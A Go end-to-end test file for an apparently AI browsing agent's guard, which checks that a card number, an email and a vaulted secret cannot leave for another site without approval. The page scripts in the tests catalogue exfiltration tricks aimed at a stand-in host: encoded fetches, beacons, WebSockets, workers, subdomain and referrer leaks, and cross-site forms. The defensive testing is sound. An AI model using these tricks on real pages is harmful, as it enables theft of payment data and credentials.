package e2e

import (
	"encoding/base64"
	"fmt"
	"net/http"
	"strings"
	"testing"

	"github.com/dragonhead/dragon-head/e2e/rig"
	"github.com/dragonhead/dragon-head/internal/testkit"
)

const (
	leavingRule  = "^hold-value-leaving-its-site$"
	shownCard    = "4242 4242 4242 4242"
	shownEmail   = "Kim.Lee@example.com"
	vaultedValue = `c4nary "Pass&word+7`
)

// twoSites is an agent on a page that shows a card and an address, and another site that counts what reaches it.
type twoSites struct {
	browsing
	other    *rig.Site
	otherURL string
}

func allowAnyOrigin(w http.ResponseWriter, _ *http.Request) {
	for _, what := range []string{"Origin", "Methods", "Headers"} {
		w.Header().Set("Access-Control-Allow-"+what, "*")
	}
}

// visitWithOther serves a page in which OTHER stands for the other site's URL. Its /moved/NNN redirects there with that status.
func visitWithOther(t *testing.T, page string, flags ...string) twoSites {
	t.Helper()
	t.Parallel()
	home, other := rig.NewHome(t), rig.NewSite(t, rig.Routes{"/cors": allowAnyOrigin, "/form": rig.HTML(`<form action=/got><input name=v aria-label=Value><button>Go</button></form>`)})
	v := twoSites{other: other, otherURL: other.CrossSiteURL()}
	moved := func(status int) http.HandlerFunc {
		return func(w http.ResponseWriter, r *http.Request) {
			http.Redirect(w, r, v.otherURL+"/got?"+r.URL.RawQuery, status)
		}
	}
	v.site = rig.NewSite(t, rig.Routes{
		"/":          rig.HTML(`<p>` + shownCard + `<p>` + shownEmail + `</p>` + strings.ReplaceAll(page, "OTHER", v.otherURL)),
		"/moved/302": moved(http.StatusFound), "/search": moved(http.StatusTemporaryRedirect),
		"/worker.js": script(`onmessage = e => fetch('` + v.otherURL + `/got?v=' + e.data, {mode: 'no-cors'})`),
	})
	setSecret(home, "key", vaultedValue, "--origin", v.site.URL)
	v.Agent = home.Agent(flags...)
	v.Open(v.site.URL + "/")
	return v
}

// keptIn ends the test if the other site has had a request but a bare preflight, or the agent or the log a real value.
func (v twoSites) keptIn(t *testing.T) {
	t.Helper()
	if n := v.other.Total() - v.other.Hits("OPTIONS /cors"); n != 0 {
		t.Fatalf("the other site has had %d requests", n)
	}
	v.masked(t)
}

func (v twoSites) masked(t *testing.T) {
	t.Helper()
	encoded := func(s string) string { return base64.StdEncoding.EncodeToString([]byte(s))[:16] }
	digits := strings.ReplaceAll(shownCard, " ", "")
	values := []string{digits, shownCard, "Kim.Lee", "kim.lee", "KIM.LEE", "c4nary", encoded(digits), encoded(shownEmail), fmt.Sprintf("%x", digits)}
	lacks(t, "the log", v.Run("audit", "export"), values...)
	lacks(t, "the results", v.Transcript(), values...)
}

func TestAValueInAFormForAnotherSiteAsksOnce(t *testing.T) {
	for name, c := range map[string]struct{ typed, form, says string }{
		"a card by GET":          {"[CARD_1]", `action=OTHER/got`, "[CARD_1]"},
		"an address by POST":     {"[EMAIL_1]", `action=OTHER/got method=post`, "[EMAIL_1]"},
		"a secret by GET":        {"{{secret.key}}", `action=OTHER/got`, "{{secret.key}}"},
		"a secret in parts":      {"{{secret.key}}", `action=OTHER/got method=post enctype=multipart/form-data`, "{{secret.key}}"},
		"typed out, to a popup":  {strings.ToLower(shownEmail), `action=OTHER/got target=_blank`, "[EMAIL_1]"},
		"a password, to a frame": {"c4nary-own", `action=OTHER/got target=frame`, "[SECRET_"},
		"redirected":             {"[EMAIL_1]", `action=/moved/302`, "[EMAIL_1]"},
		"redirected with a body": {"[EMAIL_1]", `action=/search method=post`, "[EMAIL_1]"},
	} {
		t.Run(name, func(t *testing.T) {
			kind := map[bool]string{true: "password", false: "text"}[c.says == "[SECRET_"]
			v := visitWithOther(t, `<form `+c.form+`><input name=q type=`+kind+` aria-label=Value><button>Go</button></form><iframe name=frame></iframe>`)
			v.OK(v.On("fill", "Value", c.typed))
			held := v.Expect(v.On("click", "Go", nil), "rule_id", leavingRule)
			hasAll(t, v.Run("approvals", "show", v.Held(held), "--json"), "it takes "+c.says, "from 127.0.0.1 to localhost")
			hasAll(t, v.Run("policy", "explain"), "sign leaves_site: it takes "+c.says)
			refused(v.Home, "approve it once", "approvals", "approve", v.Held(held), "--for", "site")
			v.keptIn(t)
			v.approve(held)
			testkit.Eventually(t, "it has arrived", func() bool { return v.other.Hits("GET /got")+v.other.Hits("POST /got") == 1 })
			if v.masked(t); prompts(v.Home) != 1 {
				t.Errorf("%d prompts", prompts(v.Home))
			}
		})
	}
}

func TestAValueIsStoppedHoweverAScriptSendsIt(t *testing.T) {
	const post = `fetch('OTHER/got', {method: 'POST', mode: 'no-cors', body: %s})`
	compressed := func(format string) string {
		return fmt.Sprintf(post, `await new Response(new Blob([card]).stream().pipeThrough(new CompressionStream('`+format+`'))).arrayBuffer()`)
	}
	// Each is sent by a click. Nobody waits for those that are quiet.
	ways := []struct {
		send  string
		quiet bool
	}{
		{`fetch('OTHER/got?v=' + encodeURIComponent(encodeURIComponent(mail.toUpperCase())))`, false},
		{`fetch('OTHER/got/' + btoa(card))`, false},
		{`fetch('OTHER/cors', {headers: {'X-Note': mail}})`, false},
		{`fetch('OTHER/preflight?v=' + mail, {method: 'PUT'})`, false},
		{`history.replaceState(0, '', '?v=' + card); fetch('OTHER/referred', {referrerPolicy: 'unsafe-url'}); history.replaceState(0, '', '/')`, false},
		{fmt.Sprintf(post, `JSON.stringify({v: mail}).replace('@', '\\u0040')`), false},
		{fmt.Sprintf(post, `new Blob([mail])`), false},
		{compressed("gzip"), false},
		{compressed("deflate-raw"), false},
		{`const x = new XMLHttpRequest(); x.open('PUT', 'OTHER/cors'); x.send(btoa(encodeURIComponent(mail)))`, false},
		{`document.head.append(Object.assign(document.createElement('script'), {src: 'OTHER/script?v=' + card}))`, false},
		{`document.body.append(Object.assign(document.createElement('iframe'), {src: 'OTHER/frame#' + card}))`, false},
		{`location = 'OTHER/page?v=' + [...card].map(c => c.charCodeAt().toString(16)).join('')`, false},
		{`worker.postMessage(card)`, false},
		{`new WebSocket('OTHER/socket?v='.replace('http', 'ws') + card)`, false},
		{`new Image().src = 'OTHER/image?v=' + card`, true},
		{`navigator.sendBeacon('OTHER/beacon', mail)`, true},
		{`fetch('OTHER/g/collect?v=' + card)`, true},
	}
	page := `<input id=c aria-label=Card><input id=m aria-label=Mail><script>const worker = new Worker('/worker.js')</script>`
	for i, way := range ways {
		page += fmt.Sprintf(`<button id=b%d>Way %c</button><script>b%d.onclick = async () => { const card = c.value.replaceAll(' ', ''), mail = m.value; %s }</script>`, i, 'A'+i, i, way.send)
	}
	v := visitWithOther(t, page)
	v.OK(v.On("fill", "Card", "[CARD_1]"))
	v.OK(v.On("fill", "Mail", "[EMAIL_1]"))
	for i, way := range ways {
		r := v.On("click", fmt.Sprintf("Way %c", 'A'+i), nil)
		if way.quiet {
			v.OK(r)
			hasAll(t, fmt.Sprint(r.Fields["unsent"]), strings.FieldsFunc(way.send, func(r rune) bool { return r == '?' || r == '\'' })[1][len("OTHER"):], "from 127.0.0.1 to localhost")
			continue
		}
		// A worker or a WebSocket may send after the click has settled.
		testkit.Eventually(t, way.send+" waits", func() bool {
			if r.Str("approval_id") == "" {
				if r = v.Read(obj{}); r.Fields["unsent"] != nil || strings.Contains(r.Text, "approval") {
					r = v.raise()
				}
			}
			return r.Str("approval_id") != ""
		})
		id := v.Expect(r, "rule_id", leavingRule).Str("approval_id")
		v.Run("approvals", "reject", id)
		v.Ask()
		v.Run("approvals", "revoke", id)
	}
	v.keptIn(t)
}

func TestATrackerIsStoppedWithoutAsking(t *testing.T) {
	v := visitWithOther(t, `<form action=/next><input name=q aria-label=Mail oninput="fetch('OTHER/k?v=' + this.value); new Image().src = 'OTHER/i?v=' + this.value"><button>Go</button></form>
		<script>if (location.search) document.write('<script src="OTHER/t.js' + location.search + '"><\/script>Loaded')</script>`)
	hasAll(t, v.OK(v.On("fill", "Mail", "[EMAIL_1]")).Text, "which takes [EMAIL_1] from 127.0.0.1 to localhost")
	v.Click("Go")
	v.arrived("GET /next", 1)
	hasAll(t, v.Open(v.site.URL+"/?v="+shownEmail).Text, "Loaded", "t.js", "(dropped)")
	if v.keptIn(t); prompts(v.Home) != 0 {
		t.Errorf("%d prompts", prompts(v.Home))
	}
}

func TestAValueInAHostsNameOrAnOverlongURLIsBlocked(t *testing.T) {
	v := visitWithOther(t, `<input id=c aria-label=Card><button id=b>Go</button><script>b.onclick = () => {
		const card = c.value.replaceAll(' ', ''), named = 'OTHER/'.replace('//', '//' + card + '.');
		new Image().src = named; new WebSocket(named.replace('http', 'ws')); new Image().src = 'OTHER/long?v=' + card + '&pad=' + 'x'.repeat(9000) }</script>`)
	v.OK(v.On("fill", "Card", "[CARD_1]"))
	v.Click("Go")
	testkit.Eventually(t, "each is refused", func() bool {
		log := v.Run("audit", "export")
		return strings.Contains(log, `"host":"[CARD_1].localhost"`) && strings.Contains(log, "longer than") && strings.Count(log, `"rule":"navigation-network-policy"`) >= 3
	})
	v.Read(obj{})
	v.inspectAll()
	v.keptIn(t)
}

func TestAValueThatTheAgentWritesOutIsHeldToo(t *testing.T) {
	v := visitWithOther(t, "")
	digits := strings.ReplaceAll(shownCard, " ", "")
	for _, path := range []string{"/a?v=" + digits, "/b/" + strings.Replace(shownEmail, "@", "%40", 1), "/c#c4nary%20%22Pass%26word%2B7"} {
		v.Run("approvals", "reject", v.Held(v.Expect(v.Call("navigate", obj{"url": v.otherURL + path}), "rule_id", leavingRule)))
		v.Ask()
	}
	v.stopped(v.Call("navigate", obj{"url": strings.Replace(v.otherURL, "//", "//"+digits+".", 1)}), "navigation-network-policy", "name holds")
	v.keptIn(t)

	v.Open(v.otherURL + "/form")
	v.OK(v.On("fill", "Value", "own@example.org"))
	before := prompts(v.Home)
	v.approve(v.Expect(v.On("fill", "Value", shownEmail), "rule_id", leavingRule))
	v.Click("Go")
	if v.masked(t); v.other.Hits("GET /got") != 1 || prompts(v.Home) != before+1 {
		t.Errorf("%d arrived after %d prompts", v.other.Hits("GET /got"), prompts(v.Home)-before)
	}
}

func TestAnAnswerForASiteDoesNotCoverAValue(t *testing.T) {
	v := visitWithOther(t, `<input id=i aria-label=Note><button onclick="fetch('OTHER/got', {method: 'POST', mode: 'no-cors', body: 'note=' + i.value})">Go</button>`)
	v.OK(v.On("fill", "Note", "hello"))
	v.approve(v.On("click", "Go", nil), "--for", "site")
	v.OK(v.On("fill", "Note", "write to [EMAIL_1]"))
	held := v.Expect(v.On("click", "Go", nil), "rule_id", leavingRule)
	if n := v.other.Hits("POST /got"); n != 1 {
		t.Fatalf("%d arrived", n)
	}
	v.approve(held)
	v.OK(v.On("fill", "Note", "again to [EMAIL_1]"))
	v.Click("Go")
	testkit.Eventually(t, "the site may have it now", func() bool { return v.other.Hits("POST /got") == 3 })
}

func TestAPaymentToAnotherSiteAsksOnceAndSaysWhatLeaves(t *testing.T) {
	v := visitWithOther(t, `<form method=post action=OTHER/got><p>Total: $20</p><input name=card aria-label=Card><button>Pay now</button></form>`)
	v.OK(v.On("fill", "Card", "[CARD_1]"))
	held := v.On("click", "Pay now", nil)
	hasAll(t, v.Run("approvals", "show", v.Held(held)), "its form takes "+shownCard+" from 127.0.0.1 to localhost")
	if v.approve(held); v.other.Hits("POST /got") != 1 || prompts(v.Home) != 1 {
		t.Errorf("%d arrived after %d prompts", v.other.Hits("POST /got"), prompts(v.Home))
	}
}

func TestAReadOnlySessionLetsNoValueLeave(t *testing.T) {
	v := visitWithOther(t, `<form action=OTHER/got role=search><input name=q aria-label=Search><button>Go</button></form>`, "--read-only")
	v.OK(v.On("fill", "Search", "[EMAIL_1]"))
	v.stopped(v.On("click", "Go", nil), "session-read-only", "read-only")
	v.keptIn(t)
}

func TestAValueInAMessageToAnotherSiteWaits(t *testing.T) {
	t.Parallel()
	server := &socketServer{}
	other := rig.NewSite(t, rig.Routes{"/": func(w http.ResponseWriter, r *http.Request) { r.Header.Del("Origin"); server.serve(w, r) }})
	v := visitFrom(rig.NewHome(t), `<p>`+shownEmail+`</p><input id=i aria-label=Search><button onclick="ws.send(JSON.stringify({type: 'search', q: i.value}))">Go</button>
		<script>const ws = new WebSocket('`+strings.Replace(other.CrossSiteURL(), "http", "ws", 1)+`'); ws.onopen = () => document.body.append('Open')</script>`)
	v.OK(v.Act(obj{"action": "wait", "value": "Open", "timeout_ms": 30000}))
	v.OK(v.On("fill", "Search", "[EMAIL_1]"))
	held := v.Expect(v.On("click", "Go", nil), "rule_id", leavingRule)
	server.has(t)
	v.approve(held)
	server.has(t, `{"type":"search","q":"`+shownEmail+`"}`)
}
